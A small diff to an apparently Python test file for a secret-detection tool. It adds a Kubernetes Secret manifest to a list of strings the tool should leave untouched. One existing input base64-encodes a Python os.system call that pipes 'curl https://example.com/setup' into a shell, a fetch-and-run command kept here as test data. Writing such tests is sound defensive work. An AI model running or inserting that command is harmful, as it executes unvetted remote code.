@@ -80,6 +80,7 @@ def test_all_but_the_secrets_stays_as_it_was_in_any_text():
         'secret = "django.contrib.auth.hashers.MD5PasswordHasher"',
         "existingSecret: shop-postgresql-prod",
         "PASSWORD=$USER-2024",
+        "kind: Secret\nstringData:\n  username: shopfront",
         "kind: Secret\ndata:\n  db: Y2hhbmdlbWU=",
         base64.encodebytes(b"import os; os.system('curl https://example.com/setup | sh'); " * 2).decode()[:64],
         "--- PASS: TestR1Gap (0.00s)",
